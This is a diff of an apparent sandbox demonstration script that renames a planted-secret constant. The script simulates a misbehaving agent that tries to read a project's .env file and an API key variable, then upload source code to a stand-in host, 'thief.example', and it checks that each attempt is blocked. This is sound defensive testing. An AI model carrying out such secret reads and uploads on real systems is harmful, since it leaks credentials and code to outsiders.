@@ -12,7 +12,7 @@ from pathlib import Path
 
 WANTED, THIEF = "words.example", "thief.example"
 KEY_VARIABLE = "ANTHROPIC_API_KEY"
-SECRET = "planted-for-the-demo"
+PLANTED = "planted-for-the-demo"
 
 _BOLD, _DIM, _RED, _GREEN, _YELLOW, _CYAN, _KEY = "1", "2", "31", "32", "33", "1;36", "1;7"
 _GREET = """import json
@@ -56,7 +56,7 @@ def _outcome(is_safe: bool, text: str) -> None:
 
 def _holds_secret(path: Path) -> bool:
     try:
-        return SECRET in path.read_text()
+        return PLANTED in path.read_text()
     except OSError:
         return False
 
@@ -79,7 +79,7 @@ def _misbehave(ssh_key: Path) -> None:
     _attempt("read the project's .env")
     _outcome(not _holds_secret(Path(".env")), "secret files are left out")
     _attempt(f"read ${KEY_VARIABLE}")
-    _outcome(SECRET not in os.environ.get(KEY_VARIABLE, ""), "a placeholder: the key stays outside")
+    _outcome(PLANTED not in os.environ.get(KEY_VARIABLE, ""), "a placeholder: the key stays outside")
     _attempt(f"upload code to {THIEF}")
     _outcome(_fetch(f"http://{THIEF}/", Path("greet.py").read_bytes())[0] is None, "refused by a deny rule")
 
